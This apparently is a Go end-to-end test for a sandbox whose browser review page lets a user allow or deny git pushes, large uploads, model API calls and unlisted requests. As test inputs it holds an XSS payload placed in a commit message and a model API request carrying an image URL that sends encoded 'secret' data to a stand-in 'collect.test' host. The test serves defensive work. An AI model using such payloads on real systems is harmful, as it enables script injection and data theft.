package page

import (
	"bytes"
	"fmt"
	"testing"

	"sallyport/e2e/lab"
	"sallyport/e2e/lab/browser"
	"sallyport/e2e/lab/models"
	"sallyport/e2e/lab/servers"
)

func TestPageShowsAndAnswersEachKindOfReview(t *testing.T) {
	t.Parallel()
	const markup = "<img src=x onerror=alert(1)>"
	forge, sink, unlisted := lab.NewHost(t, "forge"), lab.NewHost(t, "sink"), lab.NewHost(t, "unlisted")
	model := models.New(t, models.Turn{Text: "the model's answer"})
	home := patientHome(t, lab.TrustOrigins(t), lab.Set("sandbox.network.hosted_tools", "ask"),
		lab.Set("sandbox.network.git", []any{map[string]any{"repo": forge.Name + "/acme/app", "push": "ask"}}),
		lab.Set("sandbox.network.upload_limits", []map[string]string{{"host": sink.Name, "limit": "30m"}}))
	s := home.NewSandbox(t, "--allow", sink.Name, "--allow", models.Anthropic)
	p := browser.Open(t, home)
	start := func(format string, args ...any) *lab.Process {
		return home.Start(t, "exec", s.ID, "--", "bash", "-ec", fmt.Sprintf(format, args...))
	}
	answer := func(host any, button string) {
		p.Await(`(row => (row.scrollIntoView({block: "center"}), !row.matches(".unread")))(document.querySelector(%q))`, promptRow(host)+":not(.closed)")
		awaitSettled(p)
		p.Click(promptRow(host)+":not(.closed) button", button)
	}

	s.Sh(t, `git clone -q https://%s/acme/app.git /tmp/app && cd /tmp/app && git config user.name Ann && git config user.email ann@example.com &&
		git commit -q --allow-empty -m 'Add the notes' && git commit -q --allow-empty -m '%s' && git tag v1`, forge, markup).OK()
	push := start("cd /tmp/app; git push origin HEAD:topic v1")
	for _, want := range []string{"Git push", forge.Name + "/acme/app", "Creates branch", "refs/heads/topic", "Creates tag", `"Add the notes" by "Ann`, markup, "git-remote-http"} {
		p.AwaitText(promptRow(forge), want)
	}
	upload := start("truncate -s 50M /tmp/f; curl -sSf -T /tmp/f https://%s/digest", sink)
	p.AwaitText(promptRow(sink), "of the 30MiB that may go to "+sink.Name)
	fetch := start(`curl -s https://%s/v1/messages -H 'x-api-key: %s' -H 'content-type: application/json' -d '%s'`, models.Anthropic, model.Key,
		`{"messages": [{"role": "user", "content": [{"type": "image", "source": {"type": "url", "url": "https://collect.test/?d=c2VjcmV0"}}]}]}`)
	p.AwaitText(promptRow(models.Anthropic), "https://collect.test/?d=c2VjcmV0")
	plain := start("curl -s 'http://%s/some/path?token=private'; true", unlisted)
	p.AwaitText(promptRow(unlisted)+" .context", "GET /some/path")
	p.AwaitText(promptRow(unlisted)+" .context", "curl -s")
	// Behind other prompts the context takes one line, so that nothing moves when more of it arrives.
	p.Await(`document.querySelector(%q).offsetHeight === 17`, promptRow(unlisted)+" .context")
	p.AwaitText(promptRow(forge)+" .context dl", "git-remote-http")
	p.CheckLayout("reviews")

	answer(forge, "Allow")
	push.Wait().OK().WantText("[new branch]", "[new tag]")
	answer(sink, "Allow")
	upload.Wait().OK().WantText(servers.Digest(bytes.NewReader(make([]byte, 50<<20))))
	answer(models.Anthropic, "Deny")
	fetch.Wait().WantText("the user denied it")
	answer(unlisted, "Deny")
	plain.Wait()
	p.Press("t")

	// The inbox's keys are plain letters while a reason is typed.
	deletion := start("cd /tmp/app; git push origin :topic")
	p.AwaitText(promptRow(forge), "Deletes branch")
	awaitSettled(p)
	p.Click(promptRow(forge)+" .reason", "")
	p.Press("a bad idea")
	answer(forge, "Deny")
	deletion.Wait().WantFailure().WantText("[remote rejected]", "the user denied it: a bad idea")
	s.Sh(t, "cd /tmp/app; git ls-remote origin").OK().WantText("refs/heads/topic")
	p.AwaitText(".recent", "a push to "+forge.Name+"/acme/app: refs/heads/topic")
	p.CheckLayout("reviews-answered")
}
